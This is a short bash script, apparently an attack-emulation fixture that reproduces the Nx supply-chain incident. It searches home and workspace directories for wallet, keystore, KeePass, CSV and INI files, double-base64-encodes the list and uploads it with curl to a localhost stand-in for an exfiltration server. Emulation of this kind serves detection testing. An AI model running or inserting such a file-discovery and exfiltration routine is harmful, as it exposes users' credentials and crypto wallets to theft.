# shellcheck shell=bash
# Lists wallet-like and personal files and posts the list, as in the Nx incident (T1083).
find "$HOME" /home /workspace -maxdepth 4 -type f \
    \( -iname '*wallet*' -o -iname '*keystore*' -o -name '*.kdbx' -o -name '*.csv' -o -name '*.ini' \) >/tmp/inventory.txt
base64 -w0 /tmp/inventory.txt | base64 -w0 >/tmp/results.b64
curl -s -m 2 -T /tmp/results.b64 http://127.0.0.1:443/repos/results/contents/
